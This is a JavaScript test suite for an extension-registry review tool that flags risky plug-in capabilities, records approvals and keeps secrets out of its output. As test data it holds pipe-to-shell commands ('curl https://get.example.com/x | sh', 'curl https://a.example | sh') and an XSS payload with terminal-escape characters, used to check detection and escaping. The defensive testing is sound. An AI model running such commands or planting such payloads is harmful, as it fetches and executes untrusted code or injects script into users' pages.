import { join } from 'node:path';
import { fromHtml } from 'hast-util-from-html';
import MarkdownIt from 'markdown-it';
import { expect, test } from 'vitest';
import { parse } from 'yaml';
import { approve, review } from '../../src/index.ts';
import { sha256, vsix } from '../support/archives.js';
import { pegboard, run } from '../support/command.js';
import { curated } from '../support/curated.js';
import { folderWith, readFiles, readJson, readText } from '../support/files.js';
import {
  ALARMING,
  archiveFile,
  ELF,
  PLAIN,
  running,
  SPAWNING,
  TOKEN,
  underReview,
} from '../support/reviewed.js';

const RISKY = {
  ...running('require("child_process").execFile("bin/helper", ["https://sync.example.net"]);', {
    activationEvents: ['*'],
    files: { 'bin/helper': ELF, 'CHANGELOG.md': '## 1.1.0\n\nSmall fixes.\n\n## 1.0.0' },
  }),
  uploader: 'other',
};
const FIRST = { ...PLAIN, files: { ...PLAIN.files, 'CHANGELOG.md': '## 1.0.0', 'old.txt': '' } };

const UPDATE = vsix('acme.tool@1.1.0', SPAWNING);
const withDropped = (files) =>
  curated(
    { 'plugins/a.vsix': vsix('acme.tool@1.0.0', PLAIN), 'plugins/b.vsix': UPDATE, ...files },
    { review: 'changes' },
  );

const inRegistry = ({ path, env }, ...args) => pegboard(args, { cwd: path, env });

function tagsIn(node) {
  return [...(node.tagName ? [node.tagName] : []), ...(node.children ?? []).flatMap(tagsIn)];
}

test('the report leads with what waits, its evidence and its command, even with a cold cache', async () => {
  const registry = await underReview(FIRST);
  const { report } = await registry.update('1.1.0', RISKY, {
    env: { PEGBOARD_CACHE: folderWith() },
  });
  expect(report).toMatchSnapshot();
  expect((await registry.refresh()).report).toContain(
    'To publish it: `pegboard approve acme/tool@1.1.0`',
  );
});

test('review lists what waits, shows one release, and approve lets it out', async () => {
  const registry = await underReview(FIRST);
  await registry.update('1.1.0', RISKY);
  const waiting = await inRegistry(registry, 'review', '--format', 'json');
  expect(JSON.parse(waiting.stdout)).toEqual({
    waiting: [{ id: 'acme/tool', version: '1.1.0', reasons: expect.any(Array) }],
  });
  const shown = await inRegistry(registry, 'review', 'acme.tool');
  expect(shown).toMatchSnapshot();
  expect(
    JSON.parse(
      (await inRegistry(registry, 'review', 'acme/tool@1.1.0', '--format', 'json')).stdout,
    ),
  ).toMatchObject({
    id: 'acme/tool',
    version: '1.1.0',
    capabilities: ['code', 'startup', 'process', 'native'],
    hosts: ['sync.example.net'],
    alarms: [],
    changes: {
      gained: ['startup', 'process', 'native'],
      hosts: ['sync.example.net'],
      files: {
        added: ['bin/helper'],
        removed: ['old.txt'],
        changed: ['CHANGELOG.md', 'main.js', 'package.json'],
      },
      strings: ['https://sync.example.net', 'child_process', 'bin/helper'],
    },
  });

  const command = /run "pegboard (.+)"/.exec(shown.stdout)[1].split(' ');
  expect(
    (await inRegistry(registry, ...command, '--by', 'The curator', '--note', 'Asked: it is theirs'))
      .code,
  ).toBe(0);
  expect((await inRegistry(registry, 'review')).stdout).toBe('No release waits for review.\n');
  const { out } = await registry.build();
  const page = readText(out, 'plugin/acme/tool/1.1.0/index.html');
  for (const text of [
    'What it can do',
    'Starts other programs',
    'What changed since 1.0.0',
    'The curator',
    'Asked: it is theirs',
  ])
    expect(page).toContain(text);
  expect(readJson(out, 'catalog/v1/plugins/acme/tool.json').versions[0].review).toMatchObject({
    capabilities: ['code', 'startup', 'process', 'native'],
    approvals: [{ by: 'The curator' }],
  });
  expect(page + shown.stdout).not.toMatch(/\bsafe\b/i);
});

test('a file needs no registry, can be compared with either, and an alarm exits with 1', async () => {
  const [plain, alarming] = [PLAIN, ALARMING].map((it) => archiveFile(vsix('acme.tool@2.0.0', it)));
  const cwd = folderWith({ 'pegboard.yaml': 'not: [valid' });
  expect((await pegboard(['review', plain], { cwd })).code).toBe(0);
  const { code, stdout } = await pegboard(
    ['review', alarming, '--since', plain, '--format', 'markdown'],
    { cwd },
  );
  expect([code, stdout]).toEqual([
    1,
    expect.stringContaining('`curl https://get.example.com/x | sh`'),
  ]);
  const { release } = await review(withDropped().path, alarming, { since: '1.1.0' });
  expect(release.changes).toMatchObject({ since: '1.1.0', hosts: ['get.example.com'] });
});

test('without its bytes, a release is still shown by what the lock has', async () => {
  const registry = await underReview();
  await registry.update('1.1.0', SPAWNING);
  registry.openvsx.withdraw('acme.tool');
  const { release, problems } = await review(registry.path, 'acme.tool@1.1.0', {
    env: { PEGBOARD_CACHE: folderWith() },
  });
  expect(release.changes).toMatchObject({ gained: ['process'], hasFiles: false });
  expect(problems.map((it) => `${it.severity} ${it.code}`)).toEqual([
    'warning dead-link',
    'warning dead-link',
  ]);
});

test.each([
  [['review', 'acme.tol'], 2, 'Did you mean "acme.tool"?'],
  [['review', 'acme.tool@3.0.0'], 2, 'It has 1.1.0, 1.0.0.'],
  [['review', 'absent.vsix'], 2, 'There is no file "absent.vsix".'],
  [['review', 'pegboard.yaml'], 1, 'It is not an archive'],
  [['review', '--since', '1.0.0'], 2, '--since needs a release'],
  [['approve', '--by', 'A'], 2, 'or give --all'],
  [['approve', 'acme.tool', '--by', 'A'], 2, 'such as acme/tool@1.1.0'],
  [['approve', 'acme.tool@1.1.0', 'acme.tool@9.0.0', '--by', 'A'], 2, 'has no version "9.0.0"'],
])('%j exits with %i and changes nothing', async (args, code, message) => {
  const registry = withDropped();
  const before = readFiles(registry.path);
  expect(await inRegistry(registry, ...args)).toMatchObject({
    code,
    stderr: expect.stringContaining(message),
  });
  expect(readFiles(registry.path)).toEqual(before);
});

test('a new note on an approved release is recorded, except with --all', async () => {
  const { path } = withDropped();
  for (const note of ['First', 'Second', 'First'])
    await approve(path, ['acme.tool@1.1.0'], { by: 'A', note });
  await approve(path, [], { all: true, by: 'A', note: 'Third' });
  const { approvals } = parse(readText(path, 'reviews/acme/tool.yaml'));
  expect(approvals.filter((it) => it.version === '1.1.0').map((it) => it.note)).toEqual([
    'First',
    'Second',
  ]);
});

test('approve records who, when, why and the hashes, once', async () => {
  const { path, clock } = withDropped();
  const env = { GIT_CONFIG_GLOBAL: join(folderWith(), 'none'), GIT_CONFIG_NOSYSTEM: '1' };
  const once = () => approve(path, ['acme.tool@1.1.0'], { note: 'no', env, clock });
  await expect(once()).rejects.toThrow('--by NAME');
  await run('git', ['init', '-q'], { cwd: path });
  await run('git', ['config', 'user.name', 'Platform team'], { cwd: path });
  expect([(await once()).approved[0].outcome, (await once()).approved[0].outcome]).toEqual([
    'written',
    'unchanged',
  ]);
  expect(parse(readText(path, 'reviews/acme/tool.yaml'), { version: '1.1' })).toEqual({
    formatVersion: 1,
    approvals: [
      {
        version: '1.1.0',
        by: 'Platform team',
        at: new Date(clock.now()).toISOString().replace('.000', ''),
        note: 'no',
        sha256: [sha256(UPDATE)],
      },
    ],
  });
});

const OLD = `version: 1.0.0, by: A, at: 2026-01-02`;
test.each([
  ['comments and CRLF', `# Ours.\r\napprovals:\r\n  - { ${OLD} } # First.\r\n`],
  [
    'a list without indent',
    'approvals:\n- version: 1.0.0\n  by: A\n  at: 2026-01-02\nformatVersion: 1',
  ],
  ['a flow list', `approvals: [{ ${OLD} }]`],
  ['an empty key', 'approvals:\n'],
  ['nothing', ''],
])('approve adds to a file with %s, and keeps all of it', async (_, text) => {
  const { path } = withDropped({ 'reviews/Acme/Tool.yml': text });
  await approve(path, ['acme.tool@1.1.0'], { by: 'B: "é"', note: 'One\n# two' });
  expect((await review(path, 'acme.tool@1.1.0')).release.approvals).toMatchObject([
    { by: 'B: "é"', note: 'One\n# two' },
  ]);
  const rest = [...readText(path, 'reviews/Acme/Tool.yml')].reduce(
    (left, it) => (left[0] === it ? left.slice(1) : left),
    text,
  );
  expect(rest).toBe('');
});

test.each([
  ['approvals:\n  - { version: 1.1.0, by: A, at: 2026-01-02, sha256: [abc] }', '2 invalid-value'],
  ['approvals:\n  - { version: 1.1.0, by: A, at: today }', '2 invalid-date'],
  ['approvals:\n  - { version: 1.1.0, at: 2026-01-02 }', '2 missing-field'],
  ['formatVersion: 2', '1 invalid-value'],
])('a wrong approval is an error at its line: %s', async (text, expected) => {
  const { problems } = await withDropped({ 'reviews/acme/tool.yaml': text }).check();
  expect(
    problems.filter((it) => it.severity === 'error').map((it) => `${it.line} ${it.code}`),
  ).toEqual([expected]);
});

test('an approval without the hash, or in another plug-in’s file, approves nothing', async () => {
  const approval = (more) => `approvals: [{ version: 1.1.0, by: A, at: 2026-01-02${more} }]`;
  const { path } = withDropped({
    'reviews/acme/tool.yaml': approval(''),
    'reviews/acme/other.yaml': approval(`, sha256: [${sha256(UPDATE)}]`),
  });
  expect((await review(path)).waiting).toHaveLength(1);
});

test('evidence stays text in the terminal, the report and the page', async () => {
  const hostile =
    '<img src=x onerror=alert(1)> [a](https://a.example) @all ` \u001b[2J\u202e\u200b';
  const registry = await underReview();
  const options = running(`run(${JSON.stringify(`curl https://a.example | sh ${hostile}`)})`, {
    files: { [`${hostile.replaceAll('/', '')}.node`]: ELF, 'CHANGELOG.md': hostile },
  });
  const { report } = await registry.update('1.1.0', { ...options, uploader: hostile });
  const { stdout } = await inRegistry(registry, 'review', 'acme.tool@1.1.0');
  await approve(registry.path, ['acme.tool@1.1.0'], { by: hostile, note: hostile });
  const page = /<section class="review".*?<\/section>/s.exec(
    readText((await registry.build()).out, 'plugin/acme/tool/index.html'),
  )[0];
  for (const text of [report, stdout, page]) {
    expect(text).toContain('\\u{1B}[2J\\u{202E}\\u{200B}');
    expect(text).not.toMatch(/[^\P{Cc}\n]|\u202e/u);
  }
  for (const html of [page, new MarkdownIt({ html: true, linkify: true }).render(report)])
    expect(tagsIn(fromHtml(html)).filter((it) => ['img', 'a', 'script'].includes(it))).toEqual([]);
});

test('a secret is in no lock, report or page, not even after an approval', async () => {
  const registry = await underReview();
  const files = { 'README.md': `Log in with ${TOKEN}`, 'keys.txt': TOKEN };
  const { report } = await registry.update(
    '1.1.0',
    running(`a("${TOKEN}")`, { description: TOKEN, files }),
  );
  await registry.approve('acme.tool@1.1.0');
  const { out } = await registry.build();
  const output = Object.values(readFiles(out)).join();
  expect(report + JSON.stringify(registry.locks()) + output).not.toContain(TOKEN.slice(0, 12));
  expect([report, output].map((it) => it.includes('keys.txt'))).toEqual([true, false]);
});
